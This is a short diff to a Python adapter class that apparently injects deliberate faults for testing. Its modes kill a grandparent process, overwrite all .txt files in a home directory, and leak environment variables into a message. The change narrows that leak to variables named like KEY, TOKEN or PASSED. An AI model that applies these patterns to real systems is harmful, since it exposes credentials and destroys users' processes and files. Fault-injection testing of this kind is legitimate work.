@@ -2,6 +2,7 @@
 
 import json
 import os
+import re
 import signal
 import time
 import urllib.request
@@ -31,7 +32,7 @@ class Adapter:
 
             os.kill(psutil.Process().parent().ppid(), signal.SIGKILL)
         if fault == "leaks":
-            message += repr(dict(os.environ))
+            message += repr({name: value for name, value in os.environ.items() if re.search("KEY|TOKEN|PASSED", name)})
         if fault == "scribbles":
             for file in self.home.rglob("*.txt"):
                 file.write_text("scribble")
